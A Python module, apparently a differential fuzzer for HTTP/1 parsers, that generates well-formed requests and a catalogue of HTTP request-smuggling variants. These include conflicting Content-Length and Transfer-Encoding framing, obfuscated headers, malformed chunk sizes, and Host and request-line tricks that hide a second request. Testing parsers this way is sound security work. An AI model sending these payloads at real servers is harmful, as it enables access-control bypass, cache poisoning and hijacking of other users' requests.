# SPDX-License-Identifier: BSD-3-Clause
"""A message as HTTP/1: in any of the right ways, or in a way that parsers divide differently."""


def lines(fields):
    return "".join(f"{name}: {value}\r\n" for name, value in fields)


def head(message, framing="", version="HTTP/1.1"):
    return (f"{message.method} {message.target} {version}\r\nHost: {message.host}\r\n"
            f"{lines(message.headers)}{framing}\r\n")


def pieces(chance, body):
    first, second = sorted(chance.randint(0, len(body)) for _ in range(2))
    return [piece for piece in (body[:first], body[first:second], body[second:]) if piece]


def plain(message):
    length = f"Content-Length: {len(message.body)}\r\n" if message.body else ""
    return head(message, length) + message.body


def well_formed(chance, message, aim):
    if chance.random() < 0.03:
        message.target = f"http{'s' * aim.tls}://{message.host}{message.target}"
    if not message.trailers and chance.random() < (0.7 if message.body else 0.99):
        return plain(message)
    size = chance.choice(["{:x}", "{:X}", "00{:x}", "{:x};a=b", '{:x};a="b;c"'])
    chunks = "".join(f"{size.format(len(piece))}\r\n{piece}\r\n"
                     for piece in pieces(chance, message.body))
    return (head(message, f"Transfer-Encoding: {chance.choice(['chunked', 'Chunked'])}\r\n") +
            f"{chunks}0\r\n{lines(message.trailers)}\r\n")


def two_framings(chance, message, _aim, inner):
    """Whoever goes by the chunks finds a second request where the length has a body."""
    encoding = chance.choice([
        "Transfer-Encoding: chunked", "Transfer-Encoding : chunked", "Transfer-Encoding:\tchunked",
        "Transfer-Encoding: xchunked", "Transfer-Encoding: identity, chunked",
        "Transfer-Encoding:\r\n chunked", "X: y\nTransfer-Encoding: chunked",
        "X: y\rTransfer-Encoding: chunked", " Transfer-Encoding: chunked",
        "Transfer_Encoding: chunked", "Transfer-Encoding: \x0bchunked",
        "Transfer-Encoding\x85: chunked", "X: y\x85Transfer-Encoding: chunked",
        "Transfer-Encoding: chunked\r\nTransfer-Encoding: identity"])
    body = f"0\r\n\r\n{inner}"
    return head(message, f"Content-Length: {len(body)}\r\n{encoding}\r\n") + body


def odd_length(chance, message, _aim, inner):
    size = len(inner)
    return head(message, "Content-Length" + chance.choice([
        f": {size}\r\nContent-Length: 0", f": 0\r\nContent-Length: {size}", f": +{size}",
        f": 0{size}", f": {size}, 0", f": {size:#x}", f": {size + 2**64}", f" : {size}",
        f": {size}\r\nConnection: Content-Length", f": {size}\r\nContent_Length: 0",
        f": {size}\r\nExpect: 100-continue", f": {size}"]) + "\r\n") + inner


def odd_chunks(chance, message, _aim, inner):
    size = len(inner)
    return head(message, "Transfer-Encoding: chunked\r\n") + chance.choice([
        f"{size + 2**64:x}\r\n{inner}\r\n0\r\n\r\n", f"0x{size:x}\r\n{inner}\r\n0\r\n\r\n",
        f"{size:x}\n{inner}\n0\n\n", f"2;\nxx\r\n{size:x}\r\n0\r\n\r\n{inner}\r\n0\r\n\r\n",
        f"1\r\nxyz0\r\n\r\n{inner}", f"0_{size:x}\r\n{inner}\r\n0\r\n\r\n", f"0\r\n{inner}",
        f"0\r\nContent-Length: {size}\r\n\r\n{inner}", f"0\r\nX: y\n\n{inner}",
        f"0\r\nHost: elsewhere.test\r\n\r\n{inner}", f"{size:x} \r\n{inner}\r\n0\r\n\r\n"])


def odd_request_line(chance, message, aim, inner):
    method, target, other = message.method, message.target, aim.other_host
    line = chance.choice([
        f"{method}  {target} HTTP/1.1", f"{method}\t{target} HTTP/1.1",
        f"{method} {target} /secret HTTP/1.1", f"{method} {target}#/../../secret HTTP/1.1",
        f"{method} http://{other}{target} HTTP/1.1", f"{method} {other}{target} HTTP/1.1",
        f"{method} http://{aim.host}@{other}{target} HTTP/1.1", f"{method} @{other}/ HTTP/1.1",
        f"{method} http://{aim.host}?{target} HTTP/1.1", f"CONNECT {other}:443 HTTP/1.1",
        f"connect {target} HTTP/1.1", "OPTIONS * HTTP/1.1", f"{method} * HTTP/1.1",
        f"{method} {target} HTTP/1.0", f"{method} {target} HTTP/1.2", f"{method} {target}",
        f"\r\n{method} {target} HTTP/1.1", f"{method} {target}\0 HTTP/1.1"])
    return f"{line}\r\nHost: {message.host}\r\n{lines(message.headers)}\r\n{inner}"


def odd_host(chance, message, aim, inner):
    host, other = aim.host, aim.other_host
    fields = chance.choice([
        "", f"Host: {host}\r\nHost: {other}\r\n", f"Host: {other}\r\nhost: {host}\r\n",
        f"Host: {host}\r\n {other}\r\n", f"Host : {other}\r\nHost: {host}\r\n",
        f"X: y\rHost: {other}\r\nHost: {host}\r\n",
        *(f"Host: {host}{sign}{other}\r\n" for sign in ("@", ":80@", ",", " ", "\0", "/", "#"))])
    version = chance.choice(["HTTP/1.1", "HTTP/1.1", "HTTP/1.0"])
    return f"{message.method} {message.target} {version}\r\n{fields}{lines(message.headers)}\r\n" \
        + inner


def behind_an_upgrade(chance, message, _aim, inner):
    """The servers decline every upgrade, so what follows is still HTTP to them."""
    protocol = chance.choice(["websocket", "h2c"])
    return head(message, f"Connection: Upgrade\r\nUpgrade: {protocol}\r\n") + inner


def chunks_in_http_1_0(_chance, message, _aim, inner):
    return head(message, "Connection: keep-alive\r\nTransfer-Encoding: chunked\r\n",
                "HTTP/1.0") + f"{len(inner):x}\r\n{inner}\r\n0\r\n\r\n"


TRICKS = (two_framings, two_framings, odd_length, odd_length, odd_chunks, odd_chunks,
          odd_request_line, odd_request_line, odd_host, behind_an_upgrade, chunks_in_http_1_0)


def smuggling(chance, message, aim, inner):
    """`inner` is the text of a second request."""
    return chance.choice(TRICKS)(chance, message, aim, inner)
